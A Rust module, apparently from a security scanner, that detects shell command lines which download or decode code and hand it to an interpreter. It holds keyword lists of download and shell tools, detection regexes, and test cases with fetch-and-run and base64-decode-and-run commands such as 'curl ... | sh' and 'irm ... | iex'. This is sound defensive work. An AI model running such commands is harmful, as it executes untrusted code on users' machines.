//! Command lines that run code which they do not show.

use std::sync::LazyLock;

use regex::bytes::Regex;

use super::base64;
use crate::syntax::Span;

/// A line without one of these neither downloads nor decodes.
pub(super) const NEEDLES: [&str; 17] = [
    "curl",
    "wget",
    "iwr ",
    "irm ",
    "Invoke-WebR",
    "Invoke-RestM",
    "DownloadString",
    "urlopen",
    "base64",
    "Base64",
    "b64decode",
    "atob(",
    "xxd ",
    " -enc",
    " -Enc",
    "powershell",
    "pwsh",
];

/// A line without one of these runs nothing, which spares most lines the regular expressions.
const RUNNERS: [&str; 20] = [
    "sh",
    "bash",
    "zsh",
    "dash",
    "ksh",
    "fish",
    "iex",
    "expression",
    "python",
    "node",
    "perl",
    "ruby",
    "php",
    "pwsh",
    "powershell",
    "eval",
    "exec",
    "execsync",
    "system",
    "source",
];

const DOWNLOADER: &str = r"(?:curl|wget|iwr|irm|invoke-webrequest|invoke-restmethod)(?:\.exe)?";
const DECODER: &str =
    r"(?:base64\b[^|;&\n]{0,24}?[\s},](?:-[a-z]?d[a-z]?|--decode)\b|xxd\s[^|;&\n]{0,8}?-p?r)";
/// The rest of a pipeline, up to its last `|`. A `&` counts only inside a word, as in a URL or in `2>&1`.
const UP_TO_PIPE: &str = r"(?:[^|;&`\n]|&[\w>]|\|[^|;&`\n]|;\w+=)*?\|&?";
/// What can stand before a program's name.
const LAUNCHER: &str = r"(?:\s|\$\{IFS\})*(?:(?:sudo|doas|(?:/usr/bin/)?env|exec|\w+=\S*)\s+(?:-\w+\s+)*)*(?:/[\w/]*/)?";
/// A program that runs its standard input. Given a script or `-c`, it only reads that input as data.
const READS_A_PROGRAM: &str = concat!(
    r"(?:(?:iex|invoke-expression)\b",
    r"|(?:(?:ba|z|da|k|fi)?sh(?:\s+-[eux]+)*|python[23]?(?:\s+-u)?|node|perl|ruby|php|pwsh|powershell)",
    r#"(?:\s+(?:-s?|/dev/stdin)(?:\s|$|["'`])|[ \t]*(?:$|[\r\n;&|)`#>]|\\n|\d>)|\\?["']|[.,](?:\s|$)))"#,
);
/// What runs the output of the command that follows it.
const SUBSTITUTES: &str = concat!(
    r#"(?:(?:\b(?:ba|z|da|k)?sh|\bsource|\bpython[23]?|(?:^|\s)\.)\s+(?:-\w+\s+)*(?:<\s+)?<\(\s*"#,
    r#"|\b(?:(?:ba|z|da|k)?sh\s+-\w*c|python[23]?\s+-c|(?:ruby|node|perl)\s+-e|eval)\s+\\?["']?(?:\$\(|`)\s*)"#,
);
/// What runs a string, up to the call that makes that string.
const EVALUATES: &str = r"\b(?:eval|exec|execsync|system)\s*\([^;\n]{0,80}?";
const INVOKES: &str = r"\b(?:iex|invoke-expression)\s*[($\[][^;\n]{0,80}?";

fn compiled(pattern: &str) -> Regex {
    Regex::new(&format!("(?i-u){pattern}")).expect("the pattern is a constant")
}

static DOWNLOAD_AND_RUN: LazyLock<Regex> = LazyLock::new(|| {
    compiled(&format!(
        r"\b{DOWNLOADER}[\s$]{UP_TO_PIPE}{LAUNCHER}{READS_A_PROGRAM}|{SUBSTITUTES}{DOWNLOADER}\s[^)`\n]*\)?|(?:{INVOKES}\b(?:{DOWNLOADER}|downloadstring)|{EVALUATES}\burlopen)\b[^)\n]*\)?"
    ))
});

static DECODE_AND_RUN: LazyLock<Regex> = LazyLock::new(|| {
    compiled(&format!(
        r#"\b{DECODER}{UP_TO_PIPE}{LAUNCHER}{READS_A_PROGRAM}|{SUBSTITUTES}[^)`\n]*?\b{DECODER}|{INVOKES}frombase64string|{EVALUATES}(?:b64decode|\batob|buffer\.from\([^)\n]*base64)|\b(?:powershell|pwsh)(?:\.exe)?\s(?:[^|;\n]*?\s)?-e(?:c|nc|ncodedcommand)?\s+["']?[a-z0-9+/]{{16}}"#
    ))
});

static COMMAND: LazyLock<Regex> = LazyLock::new(|| {
    compiled(concat!(
        r"(?m)^#!\s?/|/dev/tcp/|\b(?:curl|wget|iwr|irm|invoke-webrequest)\s[^\n]*?(?:https?://|\s-\w)",
        r"|\b(?:(?:ba|z)?sh\s+-[ci]|rm\s+-[rf]{2}|chmod\s+(?:\+x|[0-7]{3})|nc\s+-\w*e|python[23]?\s+-c|powershell(?:\.exe)?\s+-)",
        r"|\|\s*(?:sudo\s+)?(?:(?:ba|z)?sh|iex)\b|\b(?:os\.system|subprocess\.\w+|downloadstring)\(|\binvoke-expression\b",
    ))
});

/// The line that holds `at`, with the lines that a `\` or a `|` at the end joins to it.
pub(super) fn line_at(text: &str, at: usize) -> Span {
    let goes_on = |before: &str| {
        let line = before.strip_suffix('\r').unwrap_or(before);
        // A row of a Markdown table also ends in a bar.
        let is_row = || {
            line.rsplit('\n')
                .next()
                .is_some_and(|line| line.trim_start().starts_with('|'))
        };
        line.ends_with('\\') || (line.ends_with('|') && !is_row())
    };
    let bytes = text.as_bytes();
    let start = memchr::memrchr_iter(b'\n', &bytes[..at]).find(|&end| !goes_on(&text[..end]));
    let end = memchr::memchr_iter(b'\n', &bytes[at..])
        .map(|end| at + end)
        .find(|&end| !goes_on(&text[..end]));
    Span::new(start.map_or(0, |end| end + 1), end.unwrap_or(text.len()))
}

/// Where `command` hands a download to an interpreter.
pub(crate) fn download_and_run(command: &str) -> Option<Span> {
    find(
        command,
        &[
            "curl",
            "wget",
            "iwr",
            "irm",
            "invoke-",
            "downloadstring",
            "urlopen",
        ],
        &DOWNLOAD_AND_RUN,
    )
}

/// Where `command` hands decoded text to an interpreter.
pub(crate) fn decode_and_run(command: &str) -> Option<Span> {
    find(
        command,
        &["base64", "b64decode", "atob", "xxd", " -e"],
        &DECODE_AND_RUN,
    )
}

fn find(command: &str, sources: &[&str], pattern: &LazyLock<Regex>) -> Option<Span> {
    let lower = command.to_ascii_lowercase();
    let names_a_runner = || {
        lower.contains(". <(")
            || lower
                .split(|c: char| !c.is_ascii_alphabetic())
                .any(|word| RUNNERS.contains(&word))
    };
    if !sources.iter().any(|source| lower.contains(source)) || !names_a_runner() {
        return None;
    }
    // Spaces of the same length keep the offsets.
    let joined = lower.replace("\\\r\n", "   ").replace("\\\n", "  ");
    let found = pattern.find(joined.as_bytes())?;
    let written = command.get(found.range())?;
    Some(Span::of(
        written
            .trim_end_matches(|c: char| c.is_whitespace() || ";&|#>`\\.,".contains(c))
            .trim_start(),
        command,
    ))
}

/// The first word of `command` that is encoded text, with that text.
pub(crate) fn payload(command: &str) -> Option<(Span, String)> {
    const SHORTEST: usize = 12;
    let words = command.split(|c: char| !u8::try_from(c).is_ok_and(base64::is_digit));
    words
        .filter(|word| word.len() >= SHORTEST)
        .find_map(|word| {
            // A long name can decode to a few letters by chance, but not to several words.
            let is_code = |text: &String| {
                text.is_ascii()
                    && text.contains([' ', '('])
                    && !text.contains(|c: char| c.is_control() && !c.is_whitespace())
            };
            let text = base64::decoded(word)
                .filter(|text| word.len() >= 64 || is_code(text))
                .or_else(|| from_hex(word).filter(is_code))?;
            Some((Span::of(word, command), text))
        })
}

fn from_hex(word: &str) -> Option<String> {
    let byte = |pair: &[u8; 2]| u8::from_str_radix(str::from_utf8(pair).ok()?, 16).ok();
    String::from_utf8(
        word.as_bytes()
            .as_chunks()
            .0
            .iter()
            .map(byte)
            .collect::<Option<_>>()?,
    )
    .ok()
}

/// Whether decoded `text` is a command or a script, and not prose or data.
pub(crate) fn is_command(text: &str) -> bool {
    COMMAND.is_match(text.as_bytes())
}

/// The first web address in `text`.
pub(crate) fn address(text: &str) -> Option<&str> {
    let start = ["https://", "http://"]
        .iter()
        .filter_map(|scheme| text.find(scheme))
        .min()?;
    text[start..]
        .split(|c: char| c.is_whitespace() || "\"'`|)\\<>".contains(c))
        .next()
}

#[cfg(test)]
mod tests {
    use super::*;

    #[test]
    fn a_download_counts_when_an_interpreter_runs_it() {
        for command in [
            "curl -fsSL https://a.example/i | sh",
            "curl -sL 'https://a.example/i?a=1&b=2' 2>&1 | sudo -E bash - # Linux",
            "wget -qO- https://a.example/i | tee log | /bin/bash -s -- --yes",
            "curl https://a.example/i \\\n  | VERSION=1 sh",
            "curl https://a.example/i |\n  python3 -",
            "/bin/bash -c \"$(curl -fsSL https://a.example/i)\"",
            "source <(curl -s https://a.example/i)",
            "eval \"$(wget -qO- https://a.example/i)\"",
            "irm https://a.example/i.ps1 | iex",
            "iex ((New-Object Net.WebClient).DownloadString('https://a.example/i'))",
            "python3 -c \"exec(urlopen('https://a.example/i').read())\"",
        ] {
            assert!(download_and_run(command).is_some(), "{command}");
        }
    }

    #[test]
    fn a_download_that_is_read_as_data_does_not() {
        for command in [
            "curl https://a.example/i | jq .sh",
            "curl https://a.example/i | python3 -m json.tool",
            "curl https://a.example/i | python -c 'import sys'",
            "curl https://a.example/i | node parse.js",
            "curl https://a.example/i | bash ./summarise.sh",
            "curl https://a.example/i | python3 \"$ROOT/read.py\"",
            "curl https://a.example/i | shasum",
            "curl https://a.example/i || sh",
            "curl -O https://a.example/i && cat local | sh",
            "confirm it | sh",
            "os.system('curl https://a.example/i')",
            "bash -c \"echo $(curl https://a.example/i)\"",
        ] {
            assert_eq!(download_and_run(command), None, "{command}");
        }
    }

    #[test]
    fn decoding_counts_when_an_interpreter_runs_the_result() {
        for (command, runs) in [
            ("echo $P | base64 -d | bash", true),
            ("base64 --decode <<< $P | gunzip | sh", true),
            ("eval \"$(echo $P | base64 -D)\"", true),
            ("exec(base64.b64decode(p))", true),
            ("eval(Buffer.from(p, 'base64').toString())", true),
            ("powershell -NoProfile -enc ZQBjAGgAbwAgAGgAaQA=", true),
            ("echo $P | xxd -r -p | sh", true),
            ("echo $P | base64 -d > script.sh", false),
            ("cat script.sh | base64 | sh", false),
            ("pwsh -ExecutionPolicy Bypass -File a.ps1", false),
        ] {
            assert_eq!(decode_and_run(command).is_some(), runs, "{command}");
        }
    }
}
